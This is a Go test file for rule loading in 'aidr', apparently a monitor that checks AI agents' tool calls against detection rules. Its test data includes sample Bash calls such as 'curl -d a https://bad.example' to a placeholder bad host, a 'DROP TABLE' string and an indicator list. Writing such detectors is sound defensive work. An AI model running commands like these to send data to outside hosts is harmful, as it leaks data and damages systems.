package rules_test

import (
	"bytes"
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/aidr/aidr/internal/config"
	"github.com/aidr/aidr/internal/evidence"
	"github.com/aidr/aidr/internal/rules"
	"github.com/aidr/aidr/schema"
)

const (
	examples = "../../examples/rules"
	head     = "id: mine\ndescription: Mine\nseverity: high\ntechnique: T0014\n"
)

func load(t testing.TB, text string) (evidence.Options, error) {
	t.Helper()
	dir := t.TempDir()
	for name, content := range map[string]string{"r.yaml": text, "list.txt": "a.example\ntwo words\n"} {
		if err := os.WriteFile(filepath.Join(dir, name), []byte(content), 0o600); err != nil {
			t.Fatal(err)
		}
	}
	set, err := rules.Load(&config.Config{DataDir: dir, Rules: config.Rules{Paths: []string{dir}}})
	if err != nil {
		return evidence.Options{}, err
	}
	return set.Options()
}

func check(opts evidence.Options, tool string, args any) []schema.Finding {
	raw, _ := json.Marshal(args)
	_, findings := evidence.New(evidence.Thread{}, opts).Check(schema.ToolCall{ToolName: tool, Arguments: raw})
	return findings
}

// The examples must hold however the rules reach the engine.
func TestExampleRules(t *testing.T) {
	own, err := rules.ReadFiles(examples)
	if err != nil || len(own) != 10 {
		t.Fatalf("read %d rules: %v", len(own), err)
	}
	var travelled rules.Set
	if data, err := json.Marshal(rules.Set{Rules: own}); err != nil || json.Unmarshal(data, &travelled) != nil {
		t.Fatal(err)
	}
	dir := t.TempDir()
	cached := func() (evidence.Options, error) { return rules.Set{Rules: own}.CachedOptions(dir) }
	damaged := func() (evidence.Options, error) {
		files, _ := filepath.Glob(filepath.Join(dir, "*"))
		if len(files) != 1 || os.Truncate(files[0], 100) != nil {
			t.Fatalf("the cache is %v", files)
		}
		return cached()
	}
	for way, options := range []func() (evidence.Options, error){travelled.Options, cached, cached, damaged} {
		opts, err := options()
		if err != nil {
			t.Fatal(err)
		}
		for _, r := range own {
			if len(r.Examples) < 2 {
				t.Errorf("%s has %d examples", r.ID, len(r.Examples))
			}
			for _, e := range r.Examples {
				if e.Flagged(opts, r.ID) != e.Match {
					t.Errorf("way %d: %s: match is not %v", way, e.Place, e.Match)
				}
			}
		}
	}
}

func TestCacheFollowsEdits(t *testing.T) {
	dir := t.TempDir()
	for _, tool := range []string{"first", "second"} {
		r := rules.Rule{ID: "mine", Description: "Mine", Kind: schema.Policy, Severity: schema.SeverityHigh, Technique: "T0014", When: `call.tool == "` + tool + `"`}
		if opts, err := (rules.Set{Rules: []rules.Rule{r}}).CachedOptions(dir); err != nil || len(check(opts, tool, nil)) != 1 {
			t.Errorf("the rule for %s does not run: %v", tool, err)
		}
	}
}

func TestHostsRunTheFleetsRules(t *testing.T) {
	own, err := rules.ReadFiles(examples)
	if err != nil {
		t.Fatal(err)
	}
	cfg := &config.Config{DataDir: t.TempDir(), Rules: config.Rules{Overrides: map[string]config.RuleOverride{"known-bad-indicator": {Off: true}}}}
	good, _ := json.Marshal(rules.Set{Rules: own})
	if err := rules.SaveFleet(cfg.DataDir, good); err != nil {
		t.Fatal(err)
	}
	if err := rules.SaveFleet(cfg.DataDir, bytes.ReplaceAll(good, []byte("call.commands"), []byte("call.newer"))); err == nil {
		t.Error("a rule that this host cannot run was kept")
	}
	set, err := rules.Load(cfg)
	if err != nil {
		t.Fatal(err)
	}
	opts, err := set.CachedOptions(cfg.DataDir)
	if got := check(opts, "Bash", map[string]string{"command": "curl https://bad.example"}); err != nil || len(got) != 1 {
		t.Errorf("got %+v, %v", got, err)
	}
}

func TestNoRulesMeansNoHook(t *testing.T) {
	if opts, err := load(t, "# nothing yet\n"); err != nil || opts.Hook != nil {
		t.Errorf("got a hook, or %v", err)
	}
}

func TestMistakes(t *testing.T) {
	many := "[" + strings.Repeat("1,", 99) + "1]"
	for text, want := range map[string]string{
		head + "when: |\n  call.tool == 'a' &&\n  call.tol == 'b'":              "r.yaml:7: rule mine: undefined field 'tol'",
		head + "when: call.tool ==":                                             "r.yaml:5: rule mine: syntax error",
		head + "when: tool == 'a'":                                              "r.yaml:5: rule mine: undeclared reference to 'tool'",
		head + "when: call.tool":                                                "gives string, not true or false",
		head + "when: call.tool > 3":                                            "no matching overload",
		head + "when: |\n  'sned' in call.effects":                              `r.yaml:6: rule mine: effects never holds "sned"`,
		head + "when: call.paths.exists(p, p.origin in ['usr'])":                `origin never holds "usr"`,
		head + "when: !before.asked && true":                                    "r.yaml:5:",
		head + "when: !before.asked":                                            "takes for a tag",
		head + "when: call.text.matches('(')":                                   "missing closing )",
		head + "when: call.text.matches(call.tool)":                             "must be text in quotes",
		head + "when: call.text.matches('.{999}x')":                             "too costly",
		head + "when: size(call.effects + call.effects) > 1":                    "cannot join lists",
		head + "when: size([call.effects, call.effects]) > 1":                   "can hold only text",
		head + "when: |\n  " + many + ".all(a, " + many + ".all(b, a + b > 0))": "too costly even for a small call",
		head + "wen: 'true'":                                                    `r.yaml:5: rule mine: unknown key "wen"`,
		head + "when: 'true'\nwhen: 'false'":                                    "r.yaml:6: rule mine: when is given twice",
		head + "when: 'true'\nkind: alarm":                                      `r.yaml:6: rule mine: kind is "alarm"`,
		head + "when: 'true'\n\tkind: note":                                     "r.yaml:6: not valid YAML",
		head + "when: 'true'\nexamples:\n  match:\n    - prompt: a":             "r.yaml:8: rule mine: a call has either run",
		head + "when: 'true'\n---\n" + head + "when: 'true'":                    "r.yaml:7: rule mine: the rule at",
		head + "indicators_file: list.txt":                                      `list.txt:2: rule mine: "two words" is not`,
		head + "indicators_file: gone.txt":                                      "r.yaml:5: rule mine: open",
		head:                                                                    "r.yaml:1: rule mine: it would never match",
		strings.Replace(head, "T0014", "T9", 1):                                 `r.yaml:4: rule mine: technique is "T9"`,
		strings.Replace(head, "high", "severe", 1):                              `r.yaml:3: rule mine: severity is "severe"`,
		strings.Replace(head, "id: mine", "id: "+evidence.RuleSecretSent, 1):    "kept for a built-in rule",
		"version: 2\nrules: []":                                                 "upgrade aidr",
	} {
		if _, err := load(t, text); err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%q:\n got %v\nwant %s", text, err, want)
		}
	}
}

// A condition that is cheap on a small call and ruinous on a large one is stopped, and says so.
func TestCostlyConditionIsStopped(t *testing.T) {
	for when, args := range map[string]any{
		"args.a.all(x, args.a.all(y, args.a.all(z, x + 1.0 > z)))": map[string]any{"a": make([]int, 3000)},
		"args.a.all(x, !call.text.contains('z'))":                  map[string]any{"a": make([]int, 3000), "b": strings.Repeat("a", 1<<20)},
		"args.a.all(x, args.a.filter(y, false) == [])":             map[string]any{"a": make([]int, 100_000)},
		"args.a.all(x, args.a == args.a)":                          map[string]any{"a": make([]int, 100_000)},
		"args.b.matches('(a|b)*c')":                                map[string]any{"b": strings.Repeat("a", 8<<20)},
	} {
		opts, err := load(t, head+"when: |\n  "+when)
		if err != nil {
			t.Fatal(err)
		}
		if got := check(opts, "lookup", args); len(got) != 1 || got[0].Kind != schema.Signal || !strings.Contains(got[0].Summary, "could not check") {
			t.Errorf("%s gives %+v", when, got)
		}
	}
}

func TestLargeCallsAreStillChecked(t *testing.T) {
	opts, err := load(t, head+"when: call.text.lower().matches(r'drop\\s+table')")
	if err != nil {
		t.Fatal(err)
	}
	for _, size := range []int{10, 1000, 8000, 60_000, 1 << 20} {
		if got := check(opts, "lookup", map[string]string{"q": strings.Repeat("a", size) + "DROP TABLE"}); len(got) != 1 || got[0].Kind != schema.Policy {
			t.Errorf("after %d bytes: %+v", size, got)
		}
	}
}

func TestMentionsAndConditionsNarrowAList(t *testing.T) {
	for extra, want := range map[string]string{"": "1 0 1", "mentions: true": "1 1 1", "when: |\n  'send' in call.effects": "0 0 1"} {
		opts, err := load(t, head+"indicators: [bad.example]\n"+extra)
		if err != nil {
			t.Fatal(err)
		}
		found := func(command string) int { return len(check(opts, "Bash", map[string]string{"command": command})) }
		if got := fmt.Sprint(found("curl https://bad.example"), found("echo bad.example"), found("curl -d a https://bad.example")); got != want {
			t.Errorf("with %q: %s, want %s", extra, got, want)
		}
	}
}

func TestAnEmptyListFlagsNothing(t *testing.T) {
	if opts, err := load(t, head+"indicators: []\nwhen: 'true'"); err != nil || len(check(opts, "lookup", nil)) > 0 {
		t.Errorf("it flags a call, or %v", err)
	}
}

// BenchmarkRules times one call with the ten example rules, and with a rule that runs to its cost limit.
func BenchmarkRules(b *testing.B) {
	own, _ := rules.ReadFiles(examples)
	ten, _ := rules.Set{Rules: own}.Options()
	costly, _ := load(b, head+"when: args.a.all(x, args.a.all(y, args.a.all(z, x + 1.0 > z)))")
	usual := map[string]string{"command": "go test ./... && git push origin main"}
	for _, c := range []struct {
		name string
		opts evidence.Options
		args any
	}{
		{"none", evidence.Options{}, usual}, {"examples", ten, usual},
		{"costly-1KB", costly, map[string]any{"a": make([]int, 500)}}, {"costly-100KB", costly, map[string]any{"a": make([]int, 50_000)}},
	} {
		b.Run(c.name, func(b *testing.B) {
			for b.Loop() {
				check(c.opts, "Bash", c.args)
			}
		})
	}
}
